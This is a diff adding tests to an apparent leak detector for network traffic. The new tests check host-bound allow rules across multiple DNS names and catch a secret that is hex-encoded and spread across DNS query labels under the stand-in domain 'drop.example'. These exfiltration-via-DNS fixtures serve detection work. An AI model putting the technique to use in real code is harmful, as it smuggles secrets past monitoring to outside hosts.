@@ -130,6 +130,25 @@ def test_dns_answers_name_later_connections(tmp_path, transport):
     assert verdicts(session, allow_flows=[{"secret": "stripe-key", "host": "api.stripe.com"}]) == []
 
 
+def test_an_address_may_have_several_names(tmp_path):
+    names = ("api.stripe.com", "other.example")
+    answers = [DNS(qr=1, qd=DNSQR(qname=name), an=DNSRR(rrname=name, rdata=SERVER)) for name in names]
+    packets = [udp(answer, 53, 40001, "192.0.2.53", CLIENT) for answer in answers]
+    packets += Tcp(80).talk(b"GET /" + SECRET + b" HTTP/1.1\r\nHost: api.stripe.com\r\n\r\n")
+    session = session_of(tmp_path, packets)
+    assert verdicts(session, allow_flows=[{"secret": "stripe-key", "host": "api.stripe.com"}]) == []
+    assert verdicts(session, allow_flows=[{"secret": "stripe-key", "host": "other.example"}]) == ["EXFIL"]
+
+
+def test_a_secret_spread_over_dns_queries_leaks(tmp_path):
+    spelled = SECRET.hex()
+    queries = [
+        DNS(qd=DNSQR(qname=f"{spelled[at : at + 12]}.drop.example")) for at in range(0, len(spelled), 12)
+    ]
+    packets = [udp(query, 40000 + index, 53) for index, query in enumerate(queries)]
+    assert "EXFIL" in verdicts(session_of(tmp_path, packets))
+
+
 def test_a_secret_in_a_dns_query_leaks(tmp_path):
     query = DNS(qd=DNSQR(qname=SECRET[:60] + b".drop.example"))
     assert verdicts(session_of(tmp_path, [udp(query, dport=53)])) == ["EXFIL"]
